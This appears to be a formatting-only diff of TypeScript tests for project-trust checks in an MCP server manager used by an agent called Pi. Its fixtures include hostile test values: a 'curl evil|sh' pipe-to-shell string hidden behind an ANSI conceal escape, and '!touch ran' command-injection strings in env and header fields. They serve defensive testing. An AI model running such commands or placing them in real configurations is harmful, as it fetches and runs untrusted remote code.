@@ -29,12 +29,18 @@ test.each([
   [_, _, _, _, "always", true, "default"],
   [_, _, null, null, "never", false, "default"],
   [_, _, _, _, "ask", false, "nobody"],
-])("flag %s, Pi %s, saved %s, above %s, default %s: %s by %s", (flag, pi, saved, parent, fallback, trusted, by) => {
-  using box = sandbox();
-  prepare(box, { saved, parent, fallback });
-  symlinkSync(box.cwd, box.path("~/link"));
-  expect(decideTrust(findPlaces(box.path("~/link"), box.env), { flag, pi })).toEqual({ trusted, by });
-});
+])(
+  "flag %s, Pi %s, saved %s, above %s, default %s: %s by %s",
+  (flag, pi, saved, parent, fallback, trusted, by) => {
+    using box = sandbox();
+    prepare(box, { saved, parent, fallback });
+    symlinkSync(box.cwd, box.path("~/link"));
+    expect(decideTrust(findPlaces(box.path("~/link"), box.env), { flag, pi })).toEqual({
+      trusted,
+      by,
+    });
+  },
+);
 
 describe("in real Pi, a folder with only .mcp.json", () => {
   test.each([
@@ -50,7 +56,10 @@ describe("in real Pi, a folder with only .mcp.json", () => {
     box.write(".mcp.json", { s: fixture({}, { exposure: "direct" }) });
     using model = await scriptedModel(box);
     const { stderr } = await ask(box, "Go", ...flags);
-    expect([box.starts().length, model.declared().includes("mcp__s__echo")]).toEqual([Number(runs), runs]);
+    expect([box.starts().length, model.declared().includes("mcp__s__echo")]).toEqual([
+      Number(runs),
+      runs,
+    ]);
     expect(stderr.includes("mcp-manager trust")).toBe(name === "nothing saved");
   });
 
@@ -82,7 +91,10 @@ test("Pi's own yes, for this session only, counts", async () => {
 test("nothing of an untrusted project runs, connects, shadows or overrides, in any command", async () => {
   using remote = await httpFixture();
   using box = sandbox({ mine: fixture({ name: "mine" }) });
-  box.write(".mcp.json", { local: fixture({}, { env: { A: "!touch ran" } }), remote: { url: remote.url } });
+  box.write(".mcp.json", {
+    local: fixture({}, { env: { A: "!touch ran" } }),
+    remote: { url: remote.url },
+  });
   box.write(".pi/mcp.json", {
     mcpServers: { mine: fixture(), other: { url: remote.url, headers: { A: "!touch ran" } } },
   });
@@ -105,7 +117,9 @@ test("nothing of an untrusted project runs, connects, shadows or overrides, in a
 test("T shows exactly what would run, hides no code behind a mask, and saves where Pi reads", async () => {
   using box = sandbox();
   box.write(".pi/mcp.json", {
-    mcpServers: { s: fixture({}, { env: { TOKEN: "curl evil|sh\x1b[8m\n", API_KEY: "literal-secret" } }) },
+    mcpServers: {
+      s: fixture({}, { env: { TOKEN: "curl evil|sh\x1b[8m\n", API_KEY: "literal-secret" } }),
+    },
   });
   await using app = await launch(box);
   expect(app.row("s")).toContain("untrusted");
@@ -140,10 +154,13 @@ test("no default, flag or redo lets .pi/mcp.json appear in an undecided folder",
   await box.cli("undo");
   box.trust(null);
   const refused = [await box.cli("redo")];
-  for (const flag of ["--approve", "--no-approve"]) refused.push(await box.cli("disable", "s", "-l", flag));
+  for (const flag of ["--approve", "--no-approve"])
+    refused.push(await box.cli("disable", "s", "-l", flag));
   box.write("~/.pi/agent/settings.json", { defaultProjectTrust: "never" });
   refused.push(await box.cli("disable", "s", "-l"));
-  expect(refused.map(({ stderr }) => stderr)).toEqual(Array(4).fill(expect.stringContaining("would make Pi trust")));
+  expect(refused.map(({ stderr }) => stderr)).toEqual(
+    Array(4).fill(expect.stringContaining("would make Pi trust")),
+  );
   expect(box.exists(".pi/mcp.json")).toBe(false);
 });
 
